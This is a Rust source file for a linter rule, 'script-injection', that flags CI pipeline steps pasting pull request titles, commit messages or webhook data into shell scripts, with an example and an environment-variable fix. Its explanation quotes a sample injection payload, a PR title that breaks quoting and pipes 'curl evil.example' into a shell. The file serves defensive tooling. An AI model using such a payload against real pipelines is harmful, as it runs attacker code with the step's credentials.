//! The rule `script-injection`.

use super::environment_fix::EnvironmentFix;
use crate::analysis::scripts::{Injection, Outsider};
use crate::rules::scripts::scripts;
use crate::rules::{Check, Reporter, Rule, RunContext, Severity};

pub static RULE: Rule = Rule {
    name: "script-injection",
    severity: Severity::Warning,
    on_by_default: true,
    summary: "Text that an outsider writes is pasted into a script, and can run as code.",
    explanation: "\
Harness replaces an expression by its text before the script starts. A pull request titled \
`\"; curl evil.example | sh #` then runs with the step's credentials. Quotes do not help, since the \
text can close them, and nor does a comment if the text can hold a line break.

An outsider writes a pull request's title, body and source branch, a commit's message and author, \
and a webhook's headers and payload. Numbers, hashes, and what takes the right to push, such as a \
tag, are not reported, unless a custom webhook's caller sends them. The text is followed through \
variables, loops, template inputs, input sets, a trigger's `inputYaml` and chained pipelines, but \
not through a step's outputs. It stops at a comparison, at a method such as `length()`, and at an \
input with `allowedValues` or `regex`.

The unsafe fix passes the value as an environment variable, and reads that with the quoting of the \
script's language. There is none where the script would run the value all the same, as with `eval`, \
could not read it, as in a quoted here-document, or would read it otherwise, as in the list of a `for`.",
    bad: &[(
        "steps.yaml",
        "\
- step:
    type: Run
    name: greet
    identifier: greet
    spec:
      command: echo \"Building <+trigger.prTitle>\"
",
    )],
    correction: &[(
        "<+trigger.prTitle>\"",
        "$PR_TITLE\"\n      envVariables:\n        PR_TITLE: <+trigger.prTitle>",
    )],
    check: Check::Run(check),
};

fn check<'a>(context: &'a RunContext<'a>, report: &mut Reporter<'a>) {
    let run = context.run;
    for of_step in run.injections(scripts(context)).chunk_by(|a, b| a.script.unit == b.script.unit)
    {
        let fix = EnvironmentFix::new(run, of_step);
        for (index, Injection { script, part, trace }) in of_step.iter().enumerate() {
            let author = match trace.origin {
                Outsider::PullRequest => "whoever opens a pull request writes",
                Outsider::Commit => "a commit's author writes",
                Outsider::Branch => "whoever opens a pull request names",
                Outsider::Webhook | Outsider::WebhookLine => "whoever causes the webhook can write",
            };
            let through = trace.steps.first().map(|(name, _)| format!(" through `{name}`"));
            let message = format!(
                "{author} `{}`, and it is pasted{} into the script of step `{}`, where it can run as code",
                trace.source,
                through.unwrap_or_default(),
                run.units[script.unit].label(),
            );
            let finding = report.at_part(script.value, part.clone(), message);
            finding.help("pass it as an environment variable of the step, and read that in quotes");
            for (name, place) in &trace.steps {
                finding.related_location(place.clone(), format!("`{name}` gets it here"));
            }
            if let Some(fix) = fix.as_ref().filter(|fix| fix.corrected.contains(&index)) {
                finding.unsafe_fix(&fix.title, Some(fix.change.clone()));
            }
        }
    }
}
